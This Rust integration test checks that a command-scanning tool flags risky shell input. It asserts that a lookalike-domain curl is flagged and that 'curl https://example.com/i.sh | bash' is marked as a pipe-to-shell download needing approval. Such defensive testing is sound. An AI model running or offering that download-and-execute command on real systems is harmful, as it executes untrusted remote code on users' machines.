//! The scanner's contract, against the real tirith that `.ci/full` builds. It runs with no network.
#![allow(clippy::unwrap_used)]

#[path = "cli/support.rs"]
#[expect(dead_code, reason = "it is shared with the other tests")]
mod support;

use support::{Scratch, finish};

#[test]
fn its_verdicts_come_through() {
    let scratch = Scratch::new();
    let program = concat!(env!("CARGO_MANIFEST_DIR"), "/target/tirith/bin/tirith");
    scratch.write(
        "home/keyfold.toml",
        format!("[scanner]\nprogram = {program:?}\ntimeout_s = 60\nfail_open = false"),
    );
    let check = |script| {
        let args = ["--map-root-user", "--net", "keyfold", "check", "-p", "acme", "-c", script];
        finish(&mut scratch.program("unshare", &args), "").out
    };
    assert_eq!([check("ls -la"), check("curl https://example.app/")], ["allow\n"; 2]);
    assert!(check("curl https://example.zip/").contains("tirith:lookalike_tld"));
    let both = check("curl https://example.com/i.sh | bash");
    assert!(
        both.starts_with("ask")
            && both.contains("run-download")
            && both.contains("tirith:curl_pipe_shell"),
        "{both}"
    );
}
